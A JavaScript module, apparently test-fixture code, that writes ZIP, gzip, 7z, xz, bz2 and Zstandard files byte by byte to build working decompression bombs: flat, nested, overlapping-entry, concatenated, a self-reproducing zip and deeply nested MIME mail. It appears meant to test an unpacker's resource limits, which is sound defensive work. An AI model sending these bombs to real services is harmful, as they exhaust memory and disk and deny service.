// Writes ZIP files field by field, and the archives and mail that are made to exhaust their reader.
import { execFileSync } from 'node:child_process';
import { linkSync, readFileSync, writeFileSync } from 'node:fs';
import { join } from 'node:path';
import { crc32, deflateRawSync, gzipSync } from 'node:zlib';

const mebibyte = 1024 * 1024;

/** Little-endian numbers, each given as its width and its value. */
function fields(...pairs) {
  return Buffer.concat(
    pairs.map(([width, value]) => {
      const bytes = Buffer.alloc(width);
      bytes.writeUIntLE(value, 0, width);
      return bytes;
    }),
  );
}

/** `overrides` replaces what the headers would state: `name` (as bytes), `extra`, `flags`, `method`, `crc`, `size`. */
export function member(name, content, overrides = {}) {
  const bytes = Buffer.from(content);
  const data = deflateRawSync(bytes);
  const stated = { flags: 0, method: 8, crc: crc32(bytes), size: bytes.length, packedSize: data.length };
  return { name: Buffer.from(name), extra: Buffer.alloc(0), data, ...stated, ...overrides };
}

function sharedFields({ name, extra, flags, method, crc, packedSize, size }) {
  return fields(
    [2, 20],
    [2, flags],
    [2, method],
    [4, 0],
    [4, crc],
    [4, packedSize],
    [4, size],
    [2, name.length],
    [2, extra.length],
  );
}

function localHeader(entry) {
  return Buffer.concat([Buffer.from('PK\x03\x04'), sharedFields(entry), entry.name, entry.extra]);
}

function directory(entries, offsets, start) {
  const headers = Buffer.concat(
    entries.flatMap((entry, index) => [
      Buffer.from('PK\x01\x02\x14\0'),
      sharedFields(entry),
      fields([6, 0], [4, 0], [4, offsets[index]]),
      entry.name,
      entry.extra,
    ]),
  );
  const count = [2, entries.length];
  const end = fields([4, 0], count, count, [4, headers.length], [4, start], [2, 0]);
  return Buffer.concat([headers, Buffer.from('PK\x05\x06'), end]);
}

export function zipOfMembers(entries) {
  const records = entries.map((entry) => Buffer.concat([localHeader(entry), entry.data]));
  const offsets = [0];
  for (const record of records) offsets.push(offsets.at(-1) + record.length);
  return Buffer.concat([...records, directory(entries, offsets, offsets.at(-1))]);
}

function copies(entry, count, extension) {
  return Array.from({ length: count }, (_, index) => ({
    ...entry,
    name: Buffer.from(`${index}.${extension}`),
  }));
}

const letters = (megabytes) => member('letters.txt', Buffer.alloc(megabytes * mebibyte, 'a'));

/** 10 MB that unpack to 10 GB. */
export function flatBomb() {
  return zipOfMembers(copies(letters(10), 1000, 'txt'));
}

/** Sixteen archives in each, seven levels deep. */
export function nestedBomb() {
  let bytes = zipOfMembers([member('a.txt', 'a')]);
  for (let level = 0; level < 7; level++) bytes = zipOfMembers(copies(member('', bytes), 16, 'zip'));
  return bytes;
}

/** Every entry of the directory points to the same data. */
export function overlappingBomb() {
  const entry = letters(10);
  const record = Buffer.concat([localHeader(entry), entry.data]);
  return Buffer.concat([
    record,
    directory(copies(entry, 60_000, 'txt'), Array(60_000).fill(0), record.length),
  ]);
}

export function gzipBomb() {
  return Buffer.concat(Array(1000).fill(gzipSync(Buffer.alloc(10 * mebibyte, 'a'))));
}

/** What the program `7z` makes, in an empty folder, of so many files of ten million letters each. */
function packedBy7z(folder, name, count, ...flags) {
  const names = Array.from({ length: count }, (_, index) => `${index}.txt`);
  writeFileSync(join(folder, names[0]), Buffer.alloc(10 * mebibyte, 'a'));
  for (const copy of names.slice(1)) linkSync(join(folder, names[0]), join(folder, copy));
  execFileSync('7z', ['a', ...flags, name, ...names], { cwd: folder });
  return readFileSync(join(folder, name));
}

export function solidBomb(folder) {
  return packedBy7z(folder, 'a.7z', 100, '-mx1', '-ms=on');
}

/** `extension` is `xz` or `bz2`. Like gzip files, these may be joined. */
export function joinedBomb(folder, extension) {
  return Buffer.concat(Array(1000).fill(packedBy7z(folder, `a.${extension}`, 1, '-mx1')));
}

/** Its members state a size that the limit allows. */
export function zipBombIn(folder, method) {
  const bytes = packedBy7z(folder, 'a.zip', 1, `-mm=${method}`);
  const start = 30 + bytes.readUInt16LE(26) + bytes.readUInt16LE(28);
  const data = bytes.subarray(start, start + bytes.readUInt32LE(18));
  const stated = {
    flags: bytes.readUInt16LE(6),
    method: bytes.readUInt16LE(8),
    data,
    packedSize: data.length,
  };
  return zipOfMembers(copies({ ...letters(10), ...stated }, 1000, 'txt'));
}

/** Blocks that each repeat one letter 131,072 times (RFC 8878, §3.1.1.2), in a window of 128 MiB. */
export function zstandardBomb() {
  const block = (isLast) => fields([3, (131_072 << 3) | 2 | (isLast ? 1 : 0)], [1, 0x61]);
  return Buffer.concat([
    Buffer.from('28b52ffd0088', 'hex'),
    ...Array(80_000).fill(block(false)),
    block(true),
  ]);
}

/** A deflate block that is followed by so many bytes as they are. */
function literal(length, isLast = false) {
  return fields([1, isLast ? 1 : 0], [2, length], [2, length ^ 0xffff]);
}

/** Deflate blocks of 20 bytes in all that write the last `length` bytes again. */
function repeat(length) {
  const bitsOf = (value, width) => Array.from({ length: width }, (_, bit) => (value >> bit) & 1);
  const code = (value, width) => bitsOf(value, width).reverse();
  // RFC 1951, §3.2.5: a number is a code for its magnitude, and then its lower bits.
  const split = (value, codesPerDoubling) => {
    const width = Math.max(Math.floor(Math.log2(value / codesPerDoubling)), 0);
    return [width * codesPerDoubling + (value >> width), bitsOf(value, width)];
  };
  const [distanceCode, distanceBits] = split(length - 1, 2);
  // An empty block of literals brings the bits to a whole byte, so only the count of copies is free.
  for (let count = 1; count <= 8; count++) {
    const lengths = Array.from({ length: count }, (_, index) => Math.floor((length + index) / count));
    const copiesBits = lengths.flatMap((each) => {
      const [lengthCode, lengthBits] = split(each - 3, 4);
      return [...code(lengthCode + 1, 7), ...lengthBits, ...code(distanceCode, 5), ...distanceBits];
    });
    const bits = [0, 1, 0, ...copiesBits, ...code(0, 7), 0, 0, 0];
    const bytes = Buffer.alloc(Math.ceil(bits.length / 8));
    bits.forEach((bit, index) => (bytes[index >> 3] |= bit << (index & 7)));
    const padding = 20 - 4 - bytes.length;
    if (lengths.at(-1) < 115 && padding >= 0 && padding % 5 === 0)
      return Buffer.concat([bytes, fields([2, 0], [2, 0xffff]), ...Array(padding / 5).fill(literal(0))]);
  }
  throw new Error(`No blocks of the right size repeat ${length} bytes.`);
}

/** Its one member unpacks to the file itself. The checksum is left at 0, which stands for unknown. */
export function zipOfItself() {
  const build = (packedSize, size) => {
    const entry = member('self.zip', '', { crc: 0, packedSize, size });
    const head = localHeader(entry);
    const tail = Buffer.concat([literal(0, true), directory([entry], [0], head.length + packedSize)]);
    return Buffer.concat([head, selfWriting(head, tail), tail]);
  };
  const { length } = build(0, 0);
  const frameBytes = zipOfMembers([member('self.zip', '', { data: Buffer.alloc(0) })]).length;
  return build(length - frameBytes, length);
}

/** Deflate data that unpacks to `head`, itself and `tail`. What it has written lags behind it, and catches up. */
function selfWriting(head, tail) {
  const write = (length) => Buffer.concat([literal(0), literal(0), literal(0), literal(length)]);
  const [write0, write1, write4, repeat4] = [write(0), write(20), write(80), repeat(80)];
  const [writeHead, repeatHead] = [write(head.length + 20), repeat(head.length + 20)];
  const [writeTail, repeatTail] = [write(tail.length + 20), repeat(tail.length + 20)];
  const steps = [
    [writeHead, head, writeHead, repeatHead],
    [write1, repeatHead, write1, write1],
    [write4, repeatHead, write1, write1, write4, repeat4],
    [write4, repeat4, write4, repeat4, write4, repeat4],
    [write4, repeat4, write0, write0, writeTail, repeat4],
    [write0, write0, writeTail, repeatTail, tail, repeatTail],
  ];
  return Buffer.concat(steps.flat());
}

export function nestedMail(depth) {
  const header = (level) =>
    `From: a@example.com\nSubject: Level ${level}\nMIME-Version: 1.0\nContent-Type: message/rfc822\n\n`;
  const headers = Array.from({ length: depth }, (_, level) => header(level + 1));
  return Buffer.from(`${headers.join('')}From: a@example.com\nSubject: Innermost\n\nWords\n`);
}
